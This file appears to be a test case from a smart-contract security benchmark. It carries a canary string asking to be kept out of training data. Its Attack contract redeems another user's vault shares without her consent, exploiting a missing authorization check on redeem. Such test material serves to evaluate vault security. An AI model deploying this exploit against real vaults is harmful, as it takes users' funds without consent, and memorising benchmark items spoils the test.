// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Token, Turns} from "solassay/Scene.sol";

interface Vault is Token {
    function redeem(uint256 shares, address receiver, address owner) external returns (uint256);
}

// Redeems alice's shares to her without her consent. She no longer has those that she goes on to use.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 4) return;
        address alice = Turns(msg.sender).addressOf("alice");
        Vault(target).redeem(Vault(target).balanceOf(alice), alice, alice);
    }
}
